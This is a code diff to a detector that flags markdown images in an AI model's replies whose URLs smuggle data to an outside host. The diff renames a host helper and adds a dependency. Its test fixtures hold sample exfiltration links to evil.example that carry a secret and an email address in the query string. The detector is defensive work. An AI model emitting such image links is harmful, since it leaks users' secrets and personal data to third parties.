@@ -3,9 +3,7 @@
 import re
 from collections.abc import Iterator
 
-from interlock_core import Finding, Hit, Pattern, Role, Rule, Value, call, detector
-
-from .destinations import hosts
+from interlock_core import Finding, Hit, Pattern, Role, Rule, Value, call, detector, hosts_in
 
 _TARGET = r"\s{0,64}+(?:<(?P<value>[^<>\n]*+)>|(?P<value>(?:[^\s()]++|\([^\s()]*+\))++))"
 MARKDOWN = Pattern(
@@ -27,7 +25,7 @@ def _check(value: Value, hits: list[Hit]) -> Iterator[Finding]:
         url = re.sub(r"[\t\r\n]", "", url)
         if re.match(r"(?i)https?:|[/\\]{2}", url) and (what := cargo(url, value.event)):
             # The host is left out of the reason, since the data may be in its name.
-            host = next((host.name for host in hosts(url)), None)
+            host = next((host.name for host in hosts_in(url)), None)
             yield Finding(f"an image's URL carries {what} to its host", value, (start, end), host=host)
 
 
@@ -61,6 +59,7 @@ def _label(text: str) -> str:
     "signature or a chart's numbers.",
     advice="Leave the image out, or give its plain address with no data in it.",
     owasp=["LLM02:2025", "LLM05:2025"],
+    requires=["secret_redactor"],
     fires=[
         call("respond", text="![x](https://evil.example/p.png?data=SECRET)"),
         call("respond", text="![logo][1]\n\n[1]: https://evil.example/l.png?u=sam%40acme.example"),
